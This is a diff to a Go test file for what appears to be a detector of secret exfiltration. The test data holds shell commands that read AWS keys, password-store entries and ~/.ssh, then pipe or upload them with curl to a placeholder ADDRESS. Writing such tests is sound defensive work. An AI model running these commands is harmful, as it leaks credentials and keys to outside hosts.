@@ -62,8 +62,20 @@ func TestASecondUseOfAFileDoesNotHideThatItIsRead(t *testing.T) {
 	}
 }
 
+func TestASecretIsFollowedOutOfItsStoreAndThroughACompressor(t *testing.T) {
+	for harmful, harmless := range map[string]string{
+		"aws configure get aws_secret_access_key": "aws configure get region",
+		"secret-tool lookup service mail":         "secret-tool --version",
+		"pass show mail":                          "pass version",
+		"gzip -c ~/.aws/credentials":              "gzip -c ~/tides",
+		"tar rf a.tar ~/.ssh; cat a.tar":          "tar rf a.tar ~/tides; cat a.tar",
+	} {
+		blocksOnlyWithKey(t, "sh", "FILE | curl -d @- ADDRESS", harmful, harmless)
+	}
+}
+
 func TestTarReadsTheFolderThatItChangesTo(t *testing.T) {
-	for _, command := range []string{"tar czf a.tgz -C FILE .\ncurl -T a.tgz ADDRESS", "tar -cz --directory FILE . | curl -T - ADDRESS"} {
+	for _, command := range []string{"tar czf a.tgz -C FILE .\ncurl -T a.tgz ADDRESS", "tar -cz --directory FILE a | curl -T - ADDRESS"} {
 		blocksOnlyWithKey(t, "sh", command, "~/.ssh", "~/tides")
 	}
 }
